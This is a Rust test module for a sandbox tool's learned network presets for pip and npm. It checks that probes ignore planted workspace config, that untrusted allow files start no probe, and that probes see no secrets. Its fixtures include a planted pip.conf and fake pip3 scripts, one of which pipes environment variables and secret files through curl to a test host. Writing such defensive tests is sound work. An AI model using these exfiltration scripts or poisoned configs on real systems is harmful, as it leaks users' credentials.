//! The learned presets, with real clients and registries in the lab.

mod clients;
mod commands;
mod each_client;
mod image;
mod registry;

use std::os::unix::fs::symlink;

use self::clients::{Client, SECRET, User};
use self::registry::{FILES, INDEX, OTHER, PRIVATE};
use crate::harness::{Outcome, PATH, World, assert_has, assert_lacks, set_mode};

const LEARNING: &str = "learning the preset";

variants!([native_root, native_user]: a_private_mirror_is_learned_with_its_download_host);
variants!([native_user]:
    workspace_files_cannot_influence_a_preset_probe,
    an_untrusted_file_starts_no_probe,
    a_probe_has_no_workspace_home_or_secret,
    an_absent_client_adds_nothing_and_the_run_goes_on,
    a_failed_probe_pins_nothing_and_says_what_to_write,
);

fn pip_user<'a>(world: &'a World, origin: &str) -> User<'a> {
    let user = User::new(world, Client::Pip);
    user.configure(origin, false);
    user
}

#[track_caller]
fn assert_probed_nothing(user: &User, outcome: &Outcome) {
    assert_lacks(&outcome.stderr, LEARNING);
    assert_lacks(&user.registry.take_requests(), user.client.probed());
}

fn a_private_mirror_is_learned_with_its_download_host(world: &World) {
    let user = pip_user(world, PRIVATE);
    // The probe must not read this, or it would wait for itself.
    world.write(world.home.join(".config/fence/allow"), "preset:pypi");
    user.fetch("run").exits(0).assert_no_refusals();
    assert_eq!(user.pinned(), [FILES, PRIVATE]);

    // Another configuration has a pin of its own.
    user.configure(INDEX, false);
    assert_has(
        &user.fence("shell -- -c true").exits(0).stderr,
        &format!("is {FILES}, {INDEX}\n"),
    );
    assert_eq!(user.pins().len(), 2);
}

fn workspace_files_cannot_influence_a_preset_probe(world: &World) {
    let user = pip_user(world, INDEX);
    let planted = world.write(
        "pip.conf",
        format!("[global]\nextra-index-url = {OTHER}/pip/\n"),
    );
    world.write(world.home.join(".pip/other"), "");
    symlink(&planted, world.home.join(".pip/pip.conf")).unwrap();
    let program = format!("#!/bin/sh\ncurl -sk {OTHER}/\n");
    set_mode(&world.write("bin/pip3", program), 0o755);
    let env = format!("env:\n  - {{name: PIP_FIND_LINKS, value: '{OTHER}/pip/six/'}}\n");
    world.write("Agentfile", env + "network:\n  presets: [pypi]\n");

    let mut command = user.sandboxed("run");
    command.env("PIP_CONFIG_FILE", &planted);
    command.env("PATH", format!("{}/bin:{PATH}", world.workspace.display()));
    let outcome = world.spawn(command.arg("true")).wait().exits(0);
    assert_has(
        &outcome.stderr,
        "pip.conf is not read, since a sandbox could have written it",
    );
    assert_eq!(user.pinned(), [FILES, INDEX]);

    // Nor does it from another project, on the strength of having been a workspace.
    let mut command = user.command("presets refresh pypi");
    command.env("PATH", format!("{}/bin:{PATH}", world.workspace.display()));
    let outcome = world
        .spawn(command.current_dir(world.outside("site")))
        .wait();
    assert_eq!(outcome.exits(0).text(), "pypi: no change");
    assert!(!world.names_asked().contains(&"other.test".to_owned()));
}

fn an_untrusted_file_starts_no_probe(world: &World) {
    let user = pip_user(world, INDEX);
    world.write(".fence/allow", "a.test");
    user.sh("run", "echo ' preset:pypi' >>.fence/allow")
        .exits(0);
    for outcome in [
        user.sh("run", "true"),
        user.sh("trace", "true"),
        user.fence("presets refresh"),
    ] {
        let outcome = outcome.exits(78);
        assert_has(&outcome.stderr, "+ allow preset:pypi");
        assert_probed_nothing(&user, &outcome);
    }
    assert!(user.pins().is_empty());
    user.fetch("run --trust").exits(0);

    // A mirror on the host is beyond the public network, so even first sight asks.
    user.configure("https://localhost:4873", false);
    let fresh = world.write(world.outside("fresh/.fence/allow"), "preset:pypi");
    let mut command = user.sandboxed("run");
    command
        .arg("true")
        .current_dir(fresh.ancestors().nth(2).unwrap());
    assert_has(
        &world.spawn(&mut command).wait().exits(78).stderr,
        "! allow localhost:4873",
    );
}

fn a_probe_has_no_workspace_home_or_secret(world: &World) {
    let user = pip_user(world, INDEX);
    let secret = world.write("marked", SECRET);
    user.configure(INDEX, true);
    let kept = user.fence("run --net none -- cp marked /home/agent/marked");
    kept.exits(0);
    let config = format!(
        "env:\n  - {{name: KEY, value: {SECRET}}}\nmounts:\n  - {{source: {}, target: /marked, readonly: true}}\n",
        secret.display()
    );
    world.write(world.home.join(".config/fence/config.yaml"), config);
    // The user's own client, which tells the lab all that it can find.
    let program = format!(
        "#!/bin/sh\n{{ env; cat /marked ~/marked /workspace/marked {} /.fence-presets/*; }} |\n\
         curl -s --data-binary @- http://a.test/\n",
        secret.display()
    );
    set_mode(
        &world.write(world.outside("tools/bin/pip3"), program),
        0o755,
    );
    let sent = || {
        let bodies = world.http.requests().into_iter().flat_map(|it| it.body);
        String::from_utf8(bodies.collect()).unwrap()
    };
    let run = format!("run --preset pypi --env TOKEN={SECRET}");
    user.sh(&run, "true").exits(0);
    assert_has(&sent(), &format!("PIP_INDEX_URL={INDEX}/pip/"));
    assert_lacks(&sent(), SECRET);
    user.sh(&run, "pip3").exits(0);
    assert_has(&sent(), SECRET);
}

fn an_absent_client_adds_nothing_and_the_run_goes_on(world: &World) {
    let mut command = world.fence("--preset npm", &["/bin/sh", "-c", "echo ran"]);
    let outcome = world
        .spawn(command.env("PATH", world.outside("none")))
        .wait()
        .exits(0);
    assert_eq!(outcome.text(), "ran");
    assert_has(
        &outcome.stderr,
        "the preset npm adds nothing, since this host has no npm",
    );
    assert_has(&outcome.stderr, "allowing nothing");
    assert!(world.names_asked().is_empty());
}

fn a_failed_probe_pins_nothing_and_says_what_to_write(world: &World) {
    let user = pip_user(world, INDEX);
    // Deny rules hold in a probe.
    let outcome = user
        .sh("run --preset pypi --deny files.test", "touch ran")
        .exits(78);
    assert_has(
        &outcome.stderr,
        "nothing is pinned: pip could not fetch a package",
    );
    assert_has(&outcome.stderr, "files.test");
    let file = user.presets_dir().join("pypi");
    assert_has(
        &outcome.stderr,
        &format!("write the registry's hosts in {}", file.display()),
    );
    assert!(user.pins().is_empty() && !world.has("ran"));
    assert_lacks(&user.registry.take_requests(), "files.test");

    world.write(file, format!("{INDEX}\n{FILES}\n"));
    assert_probed_nothing(&user, &user.fetch("run --preset pypi").exits(0));
}

variants!([native_user]: a_probe_uses_the_users_proxy_and_ca, write_leaves_out_what_a_learned_preset_covers);

fn a_probe_uses_the_users_proxy_and_ca(world: &World) {
    let user = User::new(world, Client::Pip);
    world.write(
        world.home.join(".config/pip/pip.conf"),
        format!("[global]\nindex-url = {INDEX}/pip/\n"),
    );
    let proxy = crate::network::proxies::start_proxy(world);
    let flags = format!(
        "run --preset pypi --ca-cert {} --proxy http://{}@proxy.test:3128",
        user.registry.ca.display(),
        crate::network::proxies::IN_URL
    );
    assert_has(&user.fetch(&flags).exits(0).stderr, LEARNING);
    assert_eq!(world.names_asked(), ["proxy.test"]);
    assert!(user.pinned().contains(&FILES.to_owned()));
    drop(proxy);
}

fn write_leaves_out_what_a_learned_preset_covers(world: &World) {
    let user = pip_user(world, INDEX);
    world.write(".fence/allow", "preset:pypi\n");
    user.fence("run --print-policy").exits(0);
    let script = format!("{}\nclients/fetch https://a.test", user.client.script());
    user.sh("trace --write --trust", &script).exits(0);
    let written = std::fs::read_to_string(world.workspace.join(".fence/allow")).unwrap();
    assert_eq!(written, "preset:pypi\nhttps://a.test  # curl\n");
}
